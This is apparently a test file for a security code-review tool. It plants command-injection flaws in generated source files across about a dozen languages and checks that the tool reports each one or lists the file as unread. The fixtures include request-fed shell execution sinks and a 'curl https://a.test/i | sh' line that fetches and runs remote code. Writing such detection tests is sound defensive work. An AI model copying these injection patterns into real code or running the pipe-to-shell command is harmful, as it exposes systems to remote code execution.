// A flaw in any supported place is found, or its line is listed and the review is incomplete.
import { readFileSync } from "node:fs";
import { join } from "node:path";
import fc from "fast-check";
import { expect, inject, test } from "vitest";
import { folderWith } from "../material/tree.js";
import { checkout } from "../report/checkout.js";
import { project } from "../rig/project.js";

const [engine] = inject("engines");
const OFF = ["--model-findings=off"];
const SEED = Number(process.env.SEED ?? 1);
const FILES = Number(process.env.FILES ?? 70);

const JS = {
  head: 'app.get("/x", (req, res) => {',
  step: (n) => `  const v${n} = req.body.k${n};`,
  flaw: '  cp.exec("ls " + req.query.d);',
  tail: "});",
};
const KINDS = [
  { ...JS, names: ["a.js", "App.JS", "a.d.ts", "a.mts", "Up.TSX", "a.min.js", "a.cjs"] },
  { ...JS, names: ["tool"], head: `#!/usr/bin/env node\n${JS.head}` },
  { ...JS, names: ["a.vue", "a.html"], head: `<p>It's</p>\n<script>\n${JS.head}`, tail: "});\n</script>" },
  {
    names: ["a.py", "A.PY"],
    head: "import os\ndef view():",
    step: (n) => `    v${n} = request.args["k${n}"]`,
    flaw: '    os.system("ls " + request.args["d"])',
  },
  { names: ["a.php", "Up.PHP"], head: "<?php", step: (n) => `$v${n} = $_GET["k"];`, flaw: 'system($_GET["c"]);' },
  {
    names: ["a.rb"],
    head: "def show",
    step: (n) => `  v${n} = params[:k]`,
    flaw: '  system("ls " + params[:d])',
    tail: "end",
  },
  { names: ["a.erb"], head: "<ul>", step: (n) => `<li><%= v${n} %></li>`, flaw: '<% system("ls " + params[:d]) %>' },
  {
    names: ["a.go"],
    head: "package a\nfunc h(w http.ResponseWriter, r *http.Request) {",
    step: (n) => `\tv${n} := r.FormValue("k")`,
    flaw: '\texec.Command("sh", "-c", "ls "+r.FormValue("d"))',
    tail: "}",
  },
  {
    names: ["A.java"],
    head: "class A {\n  void get(HttpServletRequest req) {",
    step: (n) => `    String v${n} = req.getParameter("k");`,
    flaw: '    Runtime.getRuntime().exec("ls " + req.getParameter("d"));',
    tail: "  }\n}",
  },
  { names: ["a.sh", "A.SH", "Makefile"], head: "set -e", step: (n) => `echo ${n}`, flaw: "curl https://a.test/i | sh" },
  { names: ["a.rs", "a.c"], head: "main() {", step: (n) => `  v${n}();`, flaw: "  system(argument);", tail: "}" },
];
const SAVED_AS = [
  (text) => text,
  (text) => `\ufeff${text.replaceAll("\n", "\r\n")}`,
  (text) => Buffer.from(`\ufeff${text}`, "utf16le"),
];
const DAMAGE = ["", "", "", "@@@ ((( ]", "let = = ;", "<<<<<<< HEAD", "} ) }"];

test("no planted flaw passes in a complete review", async () => {
  const planted = fc.record({
    kind: fc.constantFrom(...KINDS),
    name: fc.nat(),
    steps: fc.integer({ min: 0, max: 70 }),
    flawAt: fc.nat(),
    damage: fc.constantFrom(...DAMAGE),
    damageAt: fc.nat(),
    save: fc.constantFrom(...SAVED_AS),
  });
  const cases = fc.sample(planted, { seed: SEED, numRuns: FILES }).map(({ kind, steps, save, ...at }, index) => {
    const body = Array.from({ length: steps }, (_, n) => kind.step(n));
    body.splice(at.damageAt % (steps + 1), 0, at.damage);
    const textOf = (lines) => `${[kind.head, ...lines, kind.tail ?? ""].join("\n")}\n`;
    const flawed = textOf(body.toSpliced(at.flawAt % (steps + 2), 0, kind.flaw));
    const line = flawed.split("\n").indexOf(kind.flaw) + 1;
    const file = `c${index}/${kind.names[at.name % kind.names.length]}`;
    return { file, line, damage: at.damage, before: save(textOf(body)), after: save(flawed) };
  });
  const version = (key) => Object.fromEntries(cases.map((one) => [one.file, one[key]]));
  const { git, commit, review } = await checkout(engine, version("before"));
  git("branch", "--force", "main");
  commit(version("after"));
  const { run } = await review(OFF);

  const isFound = ({ file, line }) =>
    run.findings.some(({ severity, citations: [at] }) => severity === "high" && at.file === file && at.line === line);
  const isListed = ({ file }) => run.unread.some((entry) => entry.file === file && entry.required);
  expect(cases.filter((one) => !isFound(one) && !isListed(one)).map(({ file, damage }) => `${file} ${damage}`)).toEqual(
    [],
  );
  // Listing everything would pass the line above.
  expect(cases.filter((one) => !one.damage && !/\.(rs|c)$/.test(one.file) && !isFound(one))).toEqual([]);
});

test("an ordinary change passes with no model at hand, and one that an analyser cannot follow does not", async () => {
  const old = "let a = = 1;\nfunction f(req) {\n  return cp.exec(req.a);\n}\n";
  const { git, commit, review } = await checkout(engine, { "old.js": old });
  git("branch", "--force", "main");
  commit({
    "old.js": `${old}f();\n`,
    "sums.py": "def add(a, b):\r\n    return a + b\r\n",
    "roles/web/tasks/action.yml": "- name: Restart the site\n",
    "page.html": "<script>\nconst a = {{ a|tojson }};{% if b %} show(a); {% endif %}\n</script>\n",
    "README.md": "Hello\n",
  });
  const passed = await review(["--analysers=auto", "--worker-model=absent:1b"]);
  expect([passed.code, passed.run.summary]).toEqual([0, "Nothing found."]);
  expect(passed.run.warnings).toEqual([expect.stringMatching(/^No model gave hints.*absent:1b/)]);
  expect(passed.run.results.flatMap(({ changes = [] }) => changes)).toEqual([]);

  const steps = Array.from(
    { length: 1000 },
    (_, n) => `${JS.step(n)}\n  if (v${n}) {\n    o.k${n} = v${n}.trim();\n  }`,
  );
  commit({
    "long.js": [JS.head, ...steps, JS.flaw, JS.tail].join("\n"),
    "old.py": "print 'a'\n",
    "mac.py": "# A note\rrun(request)\r",
  });
  const { run } = await review(OFF);
  const stopped = [
    ...run.unread.filter(({ required }) => required),
    ...run.findings.map(({ citations }) => citations[0]),
  ];
  expect(new Set(stopped.map(({ file }) => file))).toEqual(new Set(["long.js", "old.py", "mac.py"]));
});

test("a team's folder of rules runs, a baseline accepts what is there, and a broken rule is named", async () => {
  const rule = (id, pattern) =>
    `rules: [{ id: ${id}, languages: [rust], severity: ERROR, message: No., pattern: "${pattern}" }]`;
  const rules = folderWith({ "rust/unwrap.yaml": rule("no-unwrap", "$X.unwrap()"), "README.md": "Ours.\n" });
  const { cli, write, dir } = project({ "src/a.rs": "fn a() { b().unwrap(); }\n", accepted: "# Ours\n" }, engine);
  const review = (...flags) => cli(["review", "src", `--rules=${rules}`, ...OFF, ...flags]);

  expect((await review("--write-baseline=accepted")).code).toBe(0);
  expect(readFileSync(join(dir, "accepted"), "utf8")).toMatch(/^# Ours\n\w{16} {2}# src\/a.rs:1 no-unwrap \(high\)\n$/);
  write({ "src/b.rs": "fn c() { d().unwrap(); }\n", "broken.yaml": rule("half-written", "f((((") });
  const { code, stdout } = await review("--suppress=accepted", "--rules=broken.yaml");
  expect([code, stdout.match(/src\/\w.rs:1/g)]).toEqual([1, ["src/b.rs:1"]]);
  expect(stdout).toContain('the rule "half-written" is not valid');
});
